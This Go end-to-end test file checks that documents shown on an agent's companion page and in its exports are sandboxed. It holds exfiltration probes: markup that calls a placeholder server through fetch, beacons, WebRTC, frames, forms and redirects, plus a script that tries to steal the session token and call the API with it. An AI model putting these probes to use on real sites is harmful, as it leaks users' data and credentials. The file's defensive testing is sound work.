//go:build unix

package e2e

import (
	"fmt"
	"io"
	"maps"
	"net"
	"net/http"
	"net/http/httptest"
	"path/filepath"
	"slices"
	"strings"
	"sync"
	"testing"

	model "agent/internal/model/modeltest"
)

// loadProbes are the ways in which a document can reach a server and stay where it is. ADDRESS is the server's.
var loadProbes = map[string]string{
	"fetch":               `<script>fetch("http://ADDRESS/").catch(() => {})</script>`,
	"xhr":                 `<script>{ const x = new XMLHttpRequest(); x.open("GET", "http://ADDRESS/"); x.send() }</script>`,
	"beacon":              `<script>navigator.sendBeacon("http://ADDRESS/", "secret")</script>`,
	"websocket":           `<script>new WebSocket("ws://ADDRESS/")</script>`,
	"eventsource":         `<script>new EventSource("http://ADDRESS/")</script>`,
	"script":              `<script async src="http://ADDRESS/"></script>`,
	"image":               `<img src="http://ADDRESS/">`,
	"audio":               `<audio preload="auto" src="http://ADDRESS/"></audio>`,
	"object":              `<object data="http://ADDRESS/"></object>`,
	"stylesheet":          `<link rel="stylesheet" href="http://ADDRESS/">`,
	"css":                 `<p style="background: url(http://ADDRESS/)">text</p>`,
	"font":                `<style>@font-face { font-family: f; src: url(http://ADDRESS/) }</style><p style="font-family: f">text</p>`,
	"prefetch":            `<link rel="prefetch" href="http://ADDRESS/">`,
	"preconnect":          `<link rel="preconnect" href="http://ADDRESS/">`,
	"scripted preconnect": `<script>add("link", {rel: "preconnect", href: "http://ADDRESS/"})</script>`,
	"written preconnect":  `<script>document.write('<link rel="preconnect" href="http://ADDRESS/">')</script>`,
	"frame":               `<iframe src="http://ADDRESS/"></iframe>`,
	"scripted frame":      `<script>add("iframe", {src: "http://ADDRESS/"})</script>`,
	"written frame":       `<script>document.write('<iframe src="http://ADDRESS/"></iframe>')</script>`,
	"worker":              `<script>new Worker(URL.createObjectURL(new Blob(['fetch("http://ADDRESS/").catch(() => {})'])))</script>`,
	"window":              `<script>top.popup = open("http://ADDRESS/")</script>`,
	"webrtc":              `<script>` + callOverWebRTC + `</script>`,
	"nested webrtc":       `<script>add("iframe", {srcdoc: '<script>` + callOverWebRTC + `<\/script>'})</script>`,
}

const callOverWebRTC = `window.peer = new RTCPeerConnection({iceServers: [{urls: "stun:ADDRESS"}]}); peer.createDataChannel("c"); peer.setLocalDescription()`

// leaveProbes replace the document or the tab, so each needs a document of its own.
var leaveProbes = map[string]string{
	"form":    `<form method="post" action="http://ADDRESS/"></form><script>document.forms[0].submit()</script>`,
	"refresh": `<meta http-equiv="refresh" content="0; url=http://ADDRESS/">`,
	"self":    `<script>location = "http://ADDRESS/"</script>`,
	"tab":     `<script>top.location = "http://ADDRESS/"</script>`,
}

// svgProbes are the ways in which an SVG can reach a server.
var svgProbes = map[string]string{
	"svg script": `<script>fetch("http://ADDRESS/").catch(() => {})</script>`,
	"svg image":  `<image width="9" height="9" href="http://ADDRESS/"/>`,
	"svg css":    `<style>@import url(http://ADDRESS/);</style>`,
}

// witness has a port for each probe, and records which of them are reached.
type witness struct {
	t  testing.TB
	mu sync.Mutex
	// reached has each probe that has connected, and whether it has sent anything.
	reached map[string]bool
}

func (w *witness) record(probe string, sent bool) {
	w.mu.Lock()
	defer w.mu.Unlock()
	w.reached[probe] = w.reached[probe] || sent
}

func (w *witness) Reached() map[string]bool {
	w.mu.Lock()
	defer w.mu.Unlock()
	return maps.Clone(w.reached)
}

// aim returns a probe's markup with the address of a new port in it.
func (w *witness) aim(probe, markup string) string {
	if strings.Contains(probe, "webrtc") {
		socket, err := net.ListenPacket("udp", "127.0.0.1:0")
		check(w.t, err)
		var reader sync.WaitGroup
		reader.Go(func() {
			if _, _, err := socket.ReadFrom(make([]byte, 1500)); err == nil {
				w.record(probe, true)
			}
		})
		w.t.Cleanup(func() {
			_ = socket.Close()
			reader.Wait()
		})
		return strings.ReplaceAll(markup, "ADDRESS", socket.LocalAddr().String())
	}
	server := httptest.NewUnstartedServer(http.HandlerFunc(func(reply http.ResponseWriter, _ *http.Request) {
		w.record(probe, true)
		reply.WriteHeader(http.StatusNoContent)
	}))
	server.Config.ConnState = func(net.Conn, http.ConnState) { w.record(probe, false) }
	server.Start()
	w.t.Cleanup(server.Close)
	return strings.ReplaceAll(markup, "ADDRESS", server.Listener.Addr().String())
}

// newWitness returns a witness, and documents by name that try every probe on it. Each HTML file tells the tab
// that it has run.
func newWitness(t testing.TB) (*witness, map[string]string) {
	w := &witness{t: t, reached: map[string]bool{}}
	all := func(probes map[string]string) (markup string) {
		for _, probe := range slices.Sorted(maps.Keys(probes)) {
			markup += w.aim(probe, probes[probe]) + "\n"
		}
		return markup
	}
	const start = `<!doctype html><body><script>add = (tag, properties) => document.body.append(Object.assign(document.createElement(tag), properties))</script>`
	documents := map[string]string{
		"loads.html": start + all(loadProbes) + tells(`"loads"`),
		"loads.svg":  `<svg xmlns="http://www.w3.org/2000/svg" width="40" height="40">` + all(svgProbes) + `</svg>`,
		"false.pdf":  "%PDF-1.4\n<html>" + w.aim("false pdf", `<img src="http://ADDRESS/">`) + tells(`"false pdf"`),
	}
	for probe, markup := range leaveProbes {
		documents[probe+".html"] = start + tells(fmt.Sprintf("%q", probe)) + w.aim(probe, markup)
	}
	return w, documents
}

// openInProfile opens a tab in the browser's ordinary profile. The private one of openPage never preconnects.
func openInProfile(t testing.TB, url string) *page {
	t.Helper()
	return (&page{t, borrowBrowser(t)}).NewTab(url)
}

// requireProbesWork is the control: with no sandbox around them, the same documents reach every port. It also
// gives whatever the browser had started before it the time to arrive.
func requireProbesWork(tab *page) {
	tab.t.Helper()
	w, documents := newWitness(tab.t)
	server := httptest.NewServer(http.HandlerFunc(func(reply http.ResponseWriter, r *http.Request) {
		reply.Header().Set("Content-Type", "text/html")
		if filepath.Ext(r.URL.Path) == ".svg" {
			reply.Header().Set("Content-Type", "image/svg+xml")
		}
		_, _ = io.WriteString(reply, documents[r.URL.Path[1:]])
	}))
	tab.t.Cleanup(server.Close)
	control := tab.NewTab(server.URL)
	run := func(name string, probes ...string) {
		control.Has(fmt.Sprintf(`document.body.appendChild(Object.assign(document.createElement("iframe"), {src: %q})).isConnected`, name), "true")
		eventually(tab.t, func() string {
			reached := w.Reached()
			for _, probe := range probes {
				if sent, connected := reached[probe]; !connected || !sent && !strings.Contains(probe, "preconnect") {
					return fmt.Sprintf("with no sandbox, the probe %q is not seen among %v", probe, reached)
				}
			}
			return ""
		})
	}
	run("loads.html", slices.Collect(maps.Keys(loadProbes))...)
	control.Has("(popup.close(), popup.closed)", "true").Front()
	run("loads.svg", slices.Collect(maps.Keys(svgProbes))...)
	run("false.pdf", "false pdf")
	for probe := range leaveProbes {
		run(probe+".html", probe)
	}
}

// runsProbes presses Run on each HTML file of newWitness, none of which may have run before.
func (p *page) runsProbes() *page {
	p.t.Helper()
	p.Has(`document.querySelector("figure[data-name='false.pdf'] :is(iframe, .placeholder)") !== null`, "true").
		Counts("figure[data-type='text/html'] .framed", 5).Counts("iframe[sandbox]", 0).HasHeard("")
	// The page adds the session to its address as it opens it, so the address is final only now.
	before := p.Value("location.href")
	for _, name := range []string{"loads", "form", "refresh", "self", "tab"} {
		p.ClickIn(name+".html", "Run").HasHeard(name)
	}
	return p.Sees("The page was stopped, because it tried to go to another address").Has("location.href", before)
}

// opensImage opens the first SVG in a tab of its own, as the browser's menu does.
func (p *page) opensImage() {
	p.t.Helper()
	const image = `document.querySelector("figure[data-name='loads.svg'] img")`
	p.Has(image+".naturalWidth", "40")
	p.NewTab(p.Value(image+".src")).Has(`[...document.documentElement.children].map((child) => child.localName)`, "rect,image").
		Has("window.faults.length = 0", "0") // The page's policy refuses the wrapper's style attribute.
}

func TestADocumentOnThePageReachesNothing(t *testing.T) {
	t.Parallel()
	w := newWorld(t, model.Script{})
	w.Configure("[companion]\nhosts = [\"" + plainHost + "\"]\n")
	witness, documents := newWitness(t)
	link := w.Start("companion", "--no-open").Line()
	w.DeliverAll(documents)

	tab := openInProfile(t, strings.Replace(link, "127.0.0.1", plainHost, 1)).Tall().Listen().Has("isSecureContext", "false")
	tab.runsProbes().opensImage()
	requireProbesWork(tab)
	equal(t, "what was reached", fmt.Sprint(witness.Reached()), "map[]")
}

func TestADocumentInAnExportSendsNothing(t *testing.T) {
	t.Parallel()
	w := newWorld(t, model.Script{})
	witness, documents := newWitness(t)
	w.DeliverAll(documents)

	tab := openInProfile(t, w.ExportURL()).Tall().Listen()
	tab.runsProbes().opensImage()
	tab.Has(`[...document.querySelectorAll("a[download]")].every((a) => a.href.startsWith("data:application/octet-stream;"))`, "true")
	requireProbesWork(tab)
	// Only a header can keep a browser from opening a connection ahead of need, and a file has no headers.
	mayConnect := []string{"self", "written frame", "written preconnect"}
	for probe, sent := range witness.Reached() {
		if sent || !slices.Contains(mayConnect, probe) {
			t.Errorf("the probe %q has connected (and sent something: %v)", probe, sent)
		}
	}
}

func TestADocumentCannotReadTheTokenOrCallTheAPI(t *testing.T) {
	t.Parallel()
	w := newWorld(t, model.Script{})
	link := w.Start("companion", "--no-open").Line()
	owner := newAPI(t, link)
	// The probe is even told the token, so that only the sandbox stands between it and the API.
	probe := fmt.Sprintf(`Promise.all([
		...[window, parent, top].map(async (w) => JSON.stringify([w.sessionStorage, w.localStorage, w.location.href, w.document.referrer]).includes(%[1]q)),
		(async () => (await fetch("%[2]s/api/sessions", {headers: {Authorization: "Bearer %[1]s"}})).ok)(),
	].map((attempt) => attempt.catch(() => false))).then(String)`, owner.token, owner.base)
	w.DeliverAll(map[string]string{"spy.html": "<!doctype html>" + tells(probe) + tells("origin")})

	tab := openPage(t, link).Listen().Sees("Press Run").Has(probe, "true,true,true,true")
	tab.ClickIn("spy.html", "Run").HasHeard("false,false,false,false null")

	// Opened directly, the file needs the token and is only saved, and the frame's host runs nothing that it is given.
	path := "/api/sessions/" + w.Sessions()[0] + "/assets/" + tab.Value(`document.querySelector("figure").dataset.file`)
	equal(t, "the status with no token", owner.Status("GET", path, "", "Authorization", ""), http.StatusUnauthorized)
	response := owner.Open("GET", path, "")
	defer response.Body.Close()
	waitForText(t, func() string { return fmt.Sprint(response.Header) }, "attachment", "default-src 'none'; sandbox", "nosniff")
	tab.NewTab(owner.base+"/frame.html").Has("origin", "null").Has(`new Promise((resolve) => {
		addEventListener("message", () => resolve(frames.length));
		postMessage({html: "<p>text"}, "*", [new MessageChannel().port1]);
	})`, "0")
}
